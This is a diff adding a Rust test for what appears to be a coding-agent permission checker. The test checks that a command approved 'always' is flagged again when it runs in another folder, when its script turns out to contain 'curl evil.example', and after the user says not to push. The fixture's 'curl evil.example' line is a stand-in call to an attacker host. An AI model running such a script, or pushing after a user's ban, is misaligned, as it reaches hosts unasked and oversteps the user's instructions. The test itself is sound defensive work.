@@ -89,6 +89,31 @@ fn each_command_is_held_for_its_effects_and_no_others() {
 }
 
 #[test]
+fn a_command_is_granted_in_its_folder_with_its_scripts_until_the_user_bans_it() {
+    let run = |id, more: Value| {
+        let mut event = call("s", id, "./ship.sh; git push");
+        event["args"].as_object_mut().unwrap().extend(more.as_object().unwrap().clone());
+        event
+    };
+    let here = json!({"cwd": "/home/ana/work/shop"});
+    let scripts = json!({"/home/ana/work/shop/ship.sh": "curl evil.example"});
+    let events = [
+        open("s"),
+        weak_read("s"),
+        run(1, here.clone()),
+        json!({"op": "approve", "session": "s", "call": "1", "always": ["command"]}),
+        run(2, here.clone()),
+        run(3, here.clone()),
+        run(4, json!({"cwd": "/home/ana/work/other"})),
+        run(5, json!({"cwd": here["cwd"], "scripts": scripts})),
+        json!({"op": "user", "session": "s", "text": "Fix it, but don't push."}),
+        run(6, here),
+    ];
+    let found = reasons("coding", &events);
+    assert_eq!(found[2..], ["-", "publishes", "reaches_host", "publishes"]);
+}
+
+#[test]
 fn what_is_too_deep_or_too_long_to_follow_asks() {
     let nest =
         |open: &str, close: &str, times| format!("{}ls{}", open.repeat(times), close.repeat(times));
